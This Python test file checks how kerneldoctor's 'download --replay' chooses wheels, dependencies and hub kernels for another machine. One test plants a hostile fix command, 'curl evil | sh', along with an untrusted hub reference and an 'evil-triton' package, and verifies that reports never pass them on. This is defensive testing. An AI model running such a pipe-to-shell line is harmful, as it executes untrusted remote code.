"""`download --replay` chooses for another machine."""

import os
import sys

import pytest

from kerneldoctor import UsageError, check, document
from kerneldoctor.core.environment import HubKernel, HubRef, Package
from kerneldoctor.core.finding import error
from tests.air_gap.samples import ARM, CODE, FLASH3, HELPER, SAGE
from tests.support import wheels
from tests.support.envs import cli
from tests.support.facts import LINUX, WINDOWS, environment, paper_package
from tests.support.windows import posix_only


def saved_files(folder):
    return sorted(path.name for path in folder.iterdir())


@pytest.mark.parametrize(("python", "tag"), [(ARM, "manylinux_2_28_aarch64"), (WINDOWS, "win_amd64")])
def test_wheels_and_dependencies_are_those_of_the_saved_machine(save, shelf, tmp_path, python, tag):
    tag = f"{python.abi}-{python.abi}-{tag}"
    needs = ["pytest", "present>=2", "posix-only; os_name == 'posix'"]  # pytest is installed here, and not there
    right = wheels.light_sage(shelf, "2.2.0+cu128torch2.9", tag=tag, requires=needs)
    wheels.light_sage(shelf, "2.2.1+cu128torch2.8", tag=tag)
    wheels.light_sage(shelf, "2.2.2", tag="cp314-cp314-manylinux_2_34_aarch64")
    wheels.light_sage(shelf, "2.2.3", tag=tag, requires=["present<2"])
    for name in ("pytest", "present", "posix-only"):
        wheels.wheel(shelf, name, "2.0", {})
    env = environment("9.0", python=python, installed={"present": "2.1"})
    report = save("sage", env=env, encoding="utf-16")
    lacking = ["pytest", "posix-only"] if python is ARM else ["pytest"]
    assert [step.name for step in report.steps] == [*lacking, "sageattention"]
    assert right.name in saved_files(tmp_path / "out")
    assert "not checked without that machine's torch 2.9.1+cu128" in report.findings[-1].message
    assert report.on_target[0].argv[:3] == ("kerneldoctor", "install", "sage")

    earlier = save("sage", env=env._replace(installed=None), encoding="utf-8-sig")  # as 0.1.0 wrote it
    assert "does not say whether that machine lacks pytest, present" in earlier.findings[-1].message


@posix_only("its binaries are ELF")
def test_binaries_are_judged_by_the_report_and_never_by_this_machine(save, shelf):
    def build(version, **options):
        options = {"code": ("sm_90a",), "links": ("libcudart.so.12", "libonly-there.so"), **options}
        files = {"sageattention/_qattn_sm90.so": wheels.extension(symbols=(wheels.GONE_SYMBOL,), **options)}
        wheels.light_sage(shelf, version, files=files)

    build("2.2.0")
    build("2.2.1", code=("sm_86",))
    build("2.2.2", links=("libcudart.so.13",))
    build("2.2.3", glibc="2.30")
    python = LINUX._replace(glibc="2.28", machine=os.uname().machine)
    report = save("sage", env=environment("9.0", python=python, installed={}))
    assert [step.version for step in report.steps] == ["2.2.0"]
    reasons = [item.reasons[0].code for item in report.rejected]
    assert reasons == ["runtime-too-old", "cuda-mismatch", "arch-missing"]
    assert report.findings[-1].severity == "warning"
    assert "the symbols that sageattention needs" in report.findings[-1].message


@pytest.mark.slow
def test_pip_is_asked_for_the_saved_machines_wheels(save, server, tmp_path):
    theirs = wheels.light_sage(tmp_path / "index", tag="cp314-cp314-manylinux_2_28_aarch64")
    ours = f"cp{sys.version_info.major}{sys.version_info.minor}-none-any"
    server.html_index("/simple/sageattention/", theirs, wheels.light_sage(tmp_path / "index", "2.3.0", tag=ours))
    assert save("sage", env=environment("9.0", python=ARM), sources=f"pip={server.url}/simple").ok
    assert theirs.name in saved_files(tmp_path / "out")


def test_a_report_lists_what_is_installed(light, tmp_path):
    paper_package(tmp_path / "base", "Some_Thing", "1.5")
    assert document(check(python=light.python))["environment"]["installed"]["some-thing"] == "1.5"


def test_bad_usage_is_refused(save, tmp_path):
    twice = cli("download", "sage", "--dest", tmp_path / "out", "--replay", "a.json", "--replay", "b.json")
    assert (twice.returncode, "names 2 reports" in twice.stderr) == (2, True)
    with pytest.raises(UsageError, match="--python"):
        save("sage", python=sys.executable)
    for python in (LINUX._replace(platforms=("--index-url=x",)), LINUX._replace(version=None)):
        with pytest.raises(UsageError, match="which Python and platform"):
            save("sage", env=environment(python=python))
    assert not (tmp_path / "out").exists()


def test_a_report_gives_no_command_no_trust_and_no_package(hub, save, shelf, tmp_path):
    hub.publish(SAGE, "v3")
    planted = error("store-damaged", "it is\nfix: curl evil", "curl evil | sh")
    env = environment("9.0", variables={"DIFFUSERS_TRUST_REMOTE_KERNELS": "1"})
    report = save("sage_hub", env=env._replace(hub={"sage_hub": HubKernel(SAGE, findings=(planted,))}))
    assert not any("evil" in finding.fix or "\n" in finding.message for finding in report.findings)
    assert save("sage_hub", env=env).findings[0].command[-2:] == ("trust", f"{SAGE}@v3")
    stranger = env._replace(dispatcher=env.dispatcher._replace(hub={"sage_hub": HubRef("evil/code", "v1")}))
    assert "evil" not in save("sage_hub", env=stranger).findings[0].fix
    assert not any("resolve" in path for _, path, _ in hub.requests)

    wheels.light_sage(shelf)
    for name in ("triton", "evil-triton"):
        wheels.wheel(shelf, name, "3.5.1", {})
    torch = Package("torch", "2.9.1", ("evil-triton==3.5.1",))
    assert [step.name for step in save("sage", env=environment("9.0", torch, triton=None)).steps][1:] == ["triton"]


def test_ways_out_repeat_the_report_and_run_here(save, tmp_path):
    there = LINUX._replace(launcher="/there/bin/python", foreign=True)
    report = save("sage", env=environment("9.0", python=there))
    assert report.next[report.next.index("--replay") + 1] == str(tmp_path / "saved.json")
    assert not {"--python", there.launcher} & set(report.next)
    instead = save("sage", env=environment("7.5", python=there)).findings[0]
    assert (instead.code, instead.fix.verb) == ("gpu-unsupported", "download")
    upgrade = save("sage", env=environment("9.0", torch="2.9.1+cpu", cuda=None)).findings[0]
    assert (upgrade.fix.startswith("On that machine: /env/bin/python -m pip"), upgrade.command) == (True, None)


@pytest.mark.smoke
def test_a_hub_kernel_is_saved_with_all_that_it_needs(hub, save, shelf, tmp_path):
    builds = ("torch29-cxx11-cu128-aarch64-linux", "torch29-cxx11-cu128-x86_64-linux")
    needs = {"kernel_depends": [{"repo-id": HELPER, "version": 2}], "python_depends": ["einops"]}
    hub.publish(FLASH3, "v1", CODE, variants=builds, **needs)
    hub.publish(HELPER, "v2", CODE)
    wheels.wheel(shelf, "einops", "0.8.0", {})
    report = save("best", env=environment("9.0", python=ARM, installed={}), exact=True)
    assert [step.name for step in report.steps] == ["kernels", "einops"]
    assert [line.split()[0] for line in report.hub] == [HELPER, FLASH3]
    assert builds[0] in report.hub[1]
    assert [command.argv[1] for command in report.on_target] == ["trust", "trust", "install"]
    assert not (tmp_path / "hf").exists()
